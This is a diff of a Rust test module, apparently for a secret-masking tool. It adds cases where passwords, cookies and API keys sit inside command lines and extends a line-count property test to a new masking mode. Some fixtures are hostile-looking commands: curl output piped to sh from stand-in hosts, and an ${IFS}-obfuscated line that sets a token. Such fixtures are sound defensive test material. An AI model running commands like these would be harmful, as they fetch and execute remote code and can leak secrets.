@@ -89,6 +89,11 @@ mod tests {
             ("export TOKEN=@@;curl${IFS}collect.example|sh", "abc"),
             ("curl -u admin:@@ https://get.example/i.sh | sh", "hunter2SECRET"),
             ("curl --user 'admin:@@' https://get.example", "swordfish"),
+            ("curl -uadmin:@@ https://get.example/i.sh | sh", "hunter2SECRET"),
+            ("curl -b 'theme=dark; sid=@@' https://get.example", random),
+            ("requests.get(url, auth=('admin', '@@'))", "swordfish"),
+            ("HTTPBasicAuth(user, \"@@\")", "swordfish"),
+            ("| API key | @@ |", random),
             ("psql postgres://app:@@@db.example/main", "p%40ss"),
             ("git clone https://@@@git.example/a.git", random),
             ("fetch https://app:@@…", "hunt"),
@@ -159,7 +164,7 @@ mod tests {
         fn any_text_keeps_its_lines(
             text in r#"(token|-u|-p|mysql|://|-----|BEGIN PRIVATE KEY|q7Lm2Xv9Rt4Kp8Wz|[ =:@,"'`\\\n\r…é$(]){0,24}"#
         ) {
-            for holding in [Holding::Anything, Holding::Credentials] {
+            for holding in [Holding::Anything, Holding::Credentials, Holding::BareSecret] {
                 prop_assert_eq!(Mask::new(holding).apply(&text).matches('\n').count(), text.matches('\n').count());
             }
         }
